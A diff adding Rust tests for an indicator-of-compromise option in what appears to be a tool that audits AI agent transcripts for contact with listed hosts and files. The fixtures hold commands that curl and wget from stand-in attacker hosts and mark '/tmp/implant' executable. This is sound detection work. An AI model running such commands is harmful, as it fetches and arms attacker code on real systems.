@@ -1,0 +1,39 @@
+//! `--ioc`.
+
+use super::{declining, hunt, running};
+use crate::support::Image;
+
+#[test]
+fn an_indicator_that_was_used_is_told_from_one_that_was_mentioned() {
+    let list = "\u{feff}# From the advisory\r\n\r\nBad[.]Example[.]com\r\n 192.0.2[.]7 # relay\r\n\
+                hxxps://drop.example.test/a\r\n/tmp/implant\r\nunseen.example.com\r\n";
+    let lists = Image::new().file("ioc.txt", list);
+    let commands = [
+        "sudo curl https://www.bad.example.com/x",
+        "grep -r 192.0.2.7 logs; curl http://192.0.2.77",
+        "bash -c 'echo 192.0.2.7 >> blocked.txt'",
+        "cd /tmp && chmod +x /tmp/implant",
+    ];
+    let rollout = declining(running(&commands), "wget https://drop.example.test/a");
+    let image = Image::new().rollout(&rollout.reply("I did not reach 192.0.2.7."));
+    let run = hunt(&image, &["--ioc", lists.path("ioc.txt").to_str().unwrap()]);
+    let fields = ["rule_id", "indicator", "executed", "occurrences"];
+    assert_eq!(
+        run.select(|row| row["category"] == "indicator", &fields),
+        [
+            "indicator-executed | Bad.Example.com | true | 1",
+            "indicator-executed | /tmp/implant | true | 1",
+            "indicator-attempted | https://drop.example.test/a | false | 1",
+            "indicator-mentioned | 192.0.2.7 | false | 3",
+        ]
+    );
+    let first = run.select(|row| row["indicator"] == "192.0.2.7", &["tool_use_id"]);
+    assert_eq!(first, ["1"]);
+}
+
+#[test]
+fn a_list_with_nothing_to_look_for_is_an_error() {
+    let lists = Image::new().file("ioc.txt", "# nothing yet\n");
+    let run = Image::new().run(&["hunt", "--ioc", lists.path("ioc.txt").to_str().unwrap()]);
+    assert!(run.expect_exit(2).stderr.contains("ioc.txt holds no indicator"));
+}
